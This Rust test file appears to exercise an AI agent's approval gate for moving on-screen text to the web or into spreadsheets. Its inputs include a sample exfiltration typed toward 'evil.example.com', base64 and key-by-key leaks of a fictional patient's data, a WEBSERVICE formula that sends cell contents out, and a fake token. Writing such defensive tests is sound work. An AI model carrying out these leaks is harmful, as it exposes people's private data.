//! Text from the person's screen, on its way to the web or to a sheet.

use serde_json::json;

use super::rig::Rig;
use super::screens::*;
use crate::gate::{Approvals, Risk};
use crate::screen::Role;
use crate::screen::samples::{command, element};
use crate::secrets::SecretStore;
use crate::web::Page;

const NOTE: &str = "Patient: Beatriz Quental\nTax number 245871903\nDiagnosis: endometriosis";
const ASKS: Option<Risk> = Some(Risk::Transfer);

fn after_the_note(request: &str) -> Rig {
    Rig::asked(request, editor("clinic.txt", NOTE))
}

fn open_form(rig: &mut Rig, url: &str) {
    let elements = vec![element(Role::Field, "Comment").handled(1)];
    rig.page = Page { url: url.into(), status: 200, elements, ..Page::default() };
    rig.does(&format!("open_page {}", json!({ "url": url })));
}

fn page_typing(text: &str) -> String {
    format!("page_type {}", json!({ "element": 1, "text": text }))
}

#[test]
fn a_note_s_words_ask_on_every_route_to_the_web() {
    let mut rig = after_the_note("Read my note, then see what example.com says about the weather");
    let reason = why(rig.tries(&search("beatriz quental 245 871 903")));
    for part in ["clinic.txt", "the search engine", "beatriz", "245871903"] {
        assert!(reason.contains(part), "{reason}");
    }
    for url in ["https://example.com/?d=Endometriosis", "https://quental.example.com/"] {
        assert_eq!(risk(rig.tries(&format!("open_page {}", json!({ "url": url })))), ASKS, "{url}");
    }
    open_form(&mut rig, "https://example.com/");
    assert!(why(rig.tries(&page_typing("endometriosis"))).contains("to example.com"));
    assert_eq!(risk(rig.tries(&page_typing("ZW5kb21ldHJpb3Npcw=="))), ASKS);

    rig.turn_to(browser("https://forum.example.net/", "Welcome"));
    assert!(why(rig.tries(&typing("I am Beatriz"))).contains("to forum.example.net"));
    assert_eq!(risk(rig.tries(&keys("ctrl+v"))), ASKS);
    assert_eq!(risk(rig.tries(&menu(&["Edit", "Paste"]))), ASKS);
    rig.turn_to(address_bar(""));
    assert!(why(rig.tries(&typing("endometriosis clinics"))).contains("the search engine"));
    assert!(why(rig.tries(&typing("evil.example.com/245871903"))).contains("to evil.example.com"));
}

#[test]
fn a_figure_sent_key_by_key_asks_before_it_is_whole() {
    let mut rig = after_the_note("Tidy up");
    rig.turn_to(browser("https://forum.example.net/", "Welcome"));
    let sent = "245871903".chars().take_while(|digit| rig.tries(&keys(&digit.to_string())).is_none()).count();
    assert!(sent < 9, "{sent}");
}

#[test]
fn a_recent_file_that_a_search_of_the_menus_showed_is_the_persons_and_a_command_is_not() {
    let mut rig = after_the_note("Tidy up");
    rig.screen.menus = vec![command("File > Recent > Vasconcelos.txt", ""), command("Edit > Transpose", "")];
    rig.say(&[r#"find_command {"query":"recent transposing"}"#]);
    assert!(rig.told().contains("Vasconcelos") && rig.told().contains("Transpose"), "{}", rig.told());
    assert_eq!(rig.tries(&search("transpose")), None);
    assert_eq!(risk(rig.tries(&search("vasconcelos"))), ASKS);
}

#[test]
fn other_words_go_unasked() {
    let mut rig = after_the_note("Is endometriosis in my note? And how is the weather in Braga?");
    assert_eq!(rig.tries(&search("weather forecast Braga today 2026")), None);
    assert_eq!(rig.tries(&search("what is endometriosis")), None);
    // What came from the web is not the person's for having been written down.
    assert_eq!(rig.tries(&typing("Hotel Bracara 119")), None);
    rig.turn_to(editor("*clinic.txt", &format!("{NOTE}Hotel Bracara 119")));
    assert_eq!(rig.tries(&search("Bracara reviews 119")), None);
    rig.turn_to(browser("https://shop.example.net/", "Kettles and toasters"));
    assert_eq!(rig.tries(&typing("toasters")), None);
}

#[test]
fn one_card_covers_one_source_and_one_site_for_one_task() {
    let mut rig = after_the_note("Help me with example.com");
    assert_eq!(risk(rig.does(&search("endometriosis"))), ASKS);
    assert_eq!(rig.tries(&search("Beatriz Quental")), None);
    open_form(&mut rig, "https://example.com/");
    assert_eq!(risk(rig.tries(&page_typing("Quental"))), ASKS);
    rig.turn_to(editor("diary.txt", "Met Teodoro"));
    assert_eq!(risk(rig.tries(&search("Teodoro"))), ASKS);
    rig.say(&[]);
    rig.submit(Approvals::Autonomous);
    assert_eq!(risk(rig.tries(&search("Quental"))), ASKS);
}

#[test]
fn a_request_for_that_very_transfer_needs_no_card() {
    for (request, asks) in [
        ("Search the web for the diagnosis in my note", false),
        ("Look up the illness mentioned in clinic.txt", false),
        ("Read my note in Mousepad and search for it online", false),
        ("Pesquisa na internet o diagnóstico da minha nota", false),
        ("Look up the name, age and illness in my note", false),
        ("Read my note, then search the web for the weather", true),
        ("Search for trains and save the times in my note", true),
        ("Search for trains and stash them in my note", true),
        ("Search the web for a recipe to add to my note", true),
        ("Search for the address in other.txt", true),
        ("Don't search for anything in my note", true),
        ("How do I search for a word in my note?", true),
        ("Copy the name from my note to example.com", true),
    ] {
        assert_eq!(after_the_note(request).tries(&search("endometriosis")).is_some(), asks, "{request}");
    }
    for (request, asks) in [
        ("Copy the name from my note into the form at example.com", false),
        ("Lê a minha nota e preenche o formulário em example.com", false),
        ("Read my note, then open example.com", true),
        ("Fill in the form at example.org from my note", true),
        ("Search the web for the name in my note", true),
    ] {
        let mut rig = after_the_note(request);
        open_form(&mut rig, "https://example.com/");
        assert_eq!(rig.tries(&page_typing("Beatriz Quental")).is_some(), asks, "{request}");
    }
}

#[test]
fn a_request_about_one_note_does_not_cover_another() {
    let mut rig = after_the_note("Search the web for the diagnosis in my note");
    rig.turn_to(editor("diary.txt", "Met Teodoro"));
    assert_eq!(risk(rig.tries(&search("Teodoro"))), ASKS);
}

#[test]
fn one_site_s_text_asks_before_it_goes_to_another() {
    let mut rig = Rig::asked("Check my mail", browser("https://mail.example.com/", "Your code is 481516"));
    assert_eq!(rig.tries(&typing("481516")), None);
    rig.turn_to(browser("https://forum.example.net/", "Type your code here"));
    assert!(why(rig.tries(&typing("481516"))).contains("mail.example.com"));
}

#[test]
fn a_secret_is_at_home_only_where_it_was_read() {
    let secret = SecretStore::new(1).conceal(&format!("ghp_{}", "a1B2".repeat(9))).into_owned();
    let mut rig = Rig::asked("Fill in the form from my note", editor("keys.txt", &secret));
    assert_eq!(rig.tries(&typing(&secret)), None);
    for elsewhere in [editor("post.txt", ""), browser("https://example.com/", "Form"), address_bar("")] {
        rig.turn_to(elsewhere);
        assert_eq!(risk(rig.tries(&typing(&secret))), Some(Risk::Data));
    }
    rig.turn_to(browser("https://git.example.com/", &secret));
    assert_eq!(rig.tries(&typing(&secret)), None);
}

#[test]
fn personal_data_that_the_person_did_not_write_asks_in_their_browser() {
    let mut rig = Rig::asked("Sign me up as rui@example.pt", browser("https://example.com/", "Form"));
    assert_eq!(rig.tries(&typing("rui@example.pt")), None);
    for data in ["ana@example.pt", "4111 1111 1111 1111", "PT50 0002 0123 1234 5678 9015 4"] {
        assert_eq!(risk(rig.tries(&typing(data))), Some(Risk::Data), "{data}");
    }
    rig.turn_to(editor("contacts.txt", ""));
    assert_eq!(rig.tries(&typing("ana@example.pt")), None);
}

#[test]
fn a_formula_that_reaches_outside_asks_whoever_wrote_it() {
    let formula = r#"=WEBSERVICE("http://example.com/?d="&A1)"#;
    let mut rig = Rig::asked(&format!("Enter {formula}"), sheet(&[&["", ""]]));
    assert_eq!(risk(rig.tries(&typing(&format!("Rate\t{formula}")))), Some(Risk::Formula));
    assert_eq!(rig.tries(&typing("=SUM(B1:B9)")), None);
    let mut by_keys = ["=", "d", "d", "e", "("].iter().map(|key| risk(rig.tries(&keys(key))));
    assert_eq!(by_keys.find(Option::is_some), Some(Some(Risk::Formula)));
    // As text it does nothing, until its apostrophe is taken away.
    rig.turn_to(sheet(&[&[formula]]));
    assert_eq!(risk(rig.tries(&keys("backspace"))), Some(Risk::Formula));
    rig.turn_to(editor("howto.txt", ""));
    assert_eq!(rig.tries(&typing(formula)), None);
}

#[test]
fn pasting_from_a_page_into_a_sheet_asks() {
    let mut rig = Rig::asked("Put the table in my sheet", browser("https://example.com/", "Table"));
    assert_eq!((rig.tries(&keys("ctrl+a")), rig.tries(&keys("ctrl+c"))), (None, None));
    rig.turn_to(sheet(&[&[""]]));
    assert_eq!(risk(rig.tries(&keys("ctrl+v"))), Some(Risk::Formula));
    assert_eq!((rig.tries(&keys("ctrl+c")), rig.tries(&keys("ctrl+v"))), (None, None));
}
